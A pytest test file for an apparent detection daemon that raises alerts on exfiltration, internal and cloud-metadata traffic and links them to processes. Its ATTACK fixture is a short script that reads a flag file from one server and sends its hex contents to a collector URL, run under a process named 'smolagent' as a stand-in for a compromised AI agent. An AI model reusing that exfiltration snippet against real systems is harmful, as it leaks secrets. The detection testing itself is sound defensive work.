"""The whole path: an attack becomes alerts, live and from a capture."""

import os
import sys

import pytest

from support.product import SHARED
from support.samples import AGENT, SECRET, attack_capture, rule
from support.savefile import Process
from support.traffic import Capture

ATTACK = """
    import sys, requests
    stolen = requests.get(sys.argv[1] + "/flag.txt").content
    requests.get(sys.argv[2] + "/c", params={"data": stolen.hex()})
"""


def test_a_live_attack_reaches_redis_with_its_process(
    sandbox, start_http, start_redis, start_daemon
):
    service, collector = start_http({"/flag.txt": SECRET}), start_http()
    redis = start_redis(sandbox=sandbox)
    daemon = start_daemon("-o", redis.url(), sandbox=sandbox)
    name = "smolagent"
    agent = sandbox.python(ATTACK, service.url, collector.url, name=name)
    assert collector.requests[0].target == f"/c?data={SECRET.hex()}"

    daemon.wait_for("alert in Redis", lambda: redis.documents().alerts("strayflow.exfiltration"))
    daemon.stop()
    alerts = redis.documents().alerts()
    assert service.port in alerts.alerts("strayflow.internal").values("destination.port")
    assert set(alerts.alerts("strayflow.exfiltration").values("destination.port")) == {
        collector.port
    }
    command = f"{sys.executable} {name} {service.url} {collector.url}"
    fields = ("process.pid", "process.command_line", "process.executable", "strayflow.attribution")
    assert set(alerts.values(*fields)) == {
        (agent.pid, command, os.path.realpath(sys.executable), "ebpf")
    }
    assert SECRET[12:28].hex() not in str(alerts)


def test_a_reload_swaps_the_rules_unless_it_breaks_one(
    strayflow, sandbox, start_http, start_daemon
):
    server = start_http()
    fetch = "import sys, urllib.request; urllib.request.urlopen(sys.argv[1])"
    path = strayflow.write("r.yml", rule("first", "proxy", "cs-method: GET"))
    daemon = start_daemon("-r", path, sandbox=sandbox)
    for text, said in [
        (rule("second", "proxy", "cs-method: GET"), "reloaded 1 rules"),
        (rule("third", "proxy", "cs-method|sounds: GET"), "the old rules stay"),
    ]:
        path.write_text(text)
        daemon.reload()
        daemon.wait_for("word of the reload", lambda said=said: said in daemon.stderr)
        sandbox.python(fetch, server.url)
    assert daemon.stop().values("rule.name") == ["second", "second"]


def test_the_shipped_rules_find_all_three_patterns(strayflow, scratch):
    alerts = strayflow.replay(attack_capture().save(scratch / "attack.pcapng"))
    assert "127.0.0.1" in alerts.alerts("strayflow.internal").values("destination.ip")
    assert set(alerts.alerts("strayflow.metadata").values("destination.ip")) == {"169.254.169.254"}
    assert set(alerts.alerts("strayflow.exfiltration").values("destination.ip")) == {"203.0.113.66"}


@pytest.mark.shared
def test_the_advisory_rules_fire_unchanged(strayflow, scratch):
    path = attack_capture(None).save(scratch / "attack.pcap")
    process = "/usr/bin/python3.11 -m smolagents.cli"
    alerts = strayflow.replay("-r", SHARED / "advisory", "--assume-process", process, path)
    assert [rule_id[0] for rule_id in sorted(alerts.values("rule.id"))] == ["2", "5", "7", "7"]
    assert set(alerts.values("strayflow.attribution")) == {"assumed"}


@pytest.mark.parametrize(
    ("executable", "matches"),
    [
        ("/usr/bin/python3", True),
        ("/usr/bin/python3.11", True),
        ("/opt/bin/python3.13t", True),
        ("/usr/bin/python2.7", False),
        ("/usr/bin/python3.11-config", False),
        ("/usr/bin/python311", False),
    ],
)
def test_a_versioned_interpreter_has_its_plain_names(strayflow, scratch, executable, matches):
    rules = strayflow.write("r.yml", rule("r", "network_connection", "Image|endswith: /python3"))
    capture = Capture()
    capture.connect(("198.51.100.1", 80), Process(7, executable, "x"))
    found = strayflow.replay("-r", rules, capture.save(scratch / "c.pcapng"))
    assert found.values("process.executable") == [executable] * matches


def test_rules_are_routed_by_product(strayflow, scratch):
    path = attack_capture().save(scratch / "attack.pcapng")
    for product in ("linux", "windows"):
        text = rule(product, "network_connection", "DestinationPort: 8081", product=product)
        strayflow.write(f"r/{product}.yml", text)
    assert strayflow.replay("-r", "r", path).values("rule.name") == ["linux"]
    everything = strayflow.replay("-r", "r", "--any-product", path)
    assert everything.values("rule.name") == ["linux", "windows"]


def test_each_rule_runs_once_for_a_request_or_a_look_up(strayflow, scratch):
    strayflow.write("r/1.yml", rule("request", "proxy", "cs-method: GET"))
    strayflow.write("r/2.yml", rule("response", "proxy", "sc-status: 200"))
    strayflow.write("r/3.yml", rule("question", "dns", "query: a.example"))
    strayflow.write("r/4.yml", rule("answer", "dns", "answer: 198.51.100.1"))
    capture = Capture()
    capture.dns("a.example", ["198.51.100.1"], AGENT)
    capture.http(("198.51.100.1", 80), "/", AGENT)
    found = strayflow.replay("-r", "r", "--events", capture.save(scratch / "c.pcapng"))
    assert found.alerts().values("rule.name") == ["question", "answer", "request", "response"]
    assert (len(found.events("http")), len(found.events("dns"))) == (1, 2)
